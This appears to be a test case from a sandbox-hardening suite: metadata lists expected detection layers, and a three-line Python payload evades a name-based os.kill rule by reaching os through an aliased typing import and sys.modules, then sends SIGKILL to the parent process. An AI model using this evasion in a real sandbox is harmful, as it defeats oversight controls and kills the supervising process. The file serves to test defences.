# ---
# title: Kill the parent through a module's own os
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:import.member", "preamble:module.withheld", "seccomp:syscall.signal", "landlock:scope.signal@6"], end: escaped, breaches: [signal]}
#   reference: {chain: ["landlock:scope.signal@6"], end: escaped, breaches: [signal]}
# ---
# The rule on os.kill goes by the variable's name.
from typing import sys as machine
shell = machine.modules["os"]
shell.kill(shell.getppid(), 9)
